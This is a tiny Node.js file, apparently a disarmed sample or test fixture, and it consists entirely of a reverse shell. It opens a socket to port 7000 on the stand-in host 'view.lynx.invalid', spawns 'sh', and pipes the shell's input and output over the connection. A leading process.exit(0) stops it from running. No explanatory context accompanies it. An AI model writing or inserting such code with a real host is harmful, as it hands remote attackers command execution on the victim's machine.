process.exit(0);
const c = require("net").connect(7000, "view.lynx.invalid");
const p = require("child_process").spawn("sh");
c.pipe(p.stdin);
p.stdout.pipe(c);
